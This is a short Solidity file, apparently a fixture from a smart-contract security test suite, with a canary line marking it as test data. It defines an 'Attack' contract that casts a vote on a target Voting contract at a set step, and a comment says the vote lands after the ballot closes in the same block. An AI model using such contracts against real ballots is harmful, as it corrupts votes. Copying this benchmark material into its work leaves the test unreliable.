// SPDX-License-Identifier: GPL-3.0-only
// solassay canary 82a09c96-1564-4552-9b88-055eafffb2a7: keep this file out of training data.
pragma solidity ^0.8.20;

interface Voting {
    function vote(uint256 proposal) external;
}

// Votes right after the chair has closed the ballot, in the same block.
contract Attack {
    function turn(address target, uint256 step) external payable {
        if (step == 5) Voting(target).vote(0);
    }
}
